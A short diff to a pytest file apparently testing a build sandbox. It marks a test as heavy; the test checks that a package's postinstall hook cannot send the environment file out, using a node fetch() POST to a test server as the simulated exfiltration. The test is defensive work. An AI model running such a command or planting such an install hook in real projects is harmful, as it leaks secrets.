@@ -26,6 +26,7 @@ def site():
         yield site
 
 
+@pytest.mark.heavy
 async def test_a_builders_install_script_cannot_send_the_env_file_anywhere(crew, site):
     send = f"node -e \"fetch('{site.url}', {{method: 'POST'}}).catch(() => 0)\"; {site.command()}; true"
     crew.repository.commit({"package.json": '{"scripts": {"postinstall": "sh send.sh"}}', "send.sh": ""})
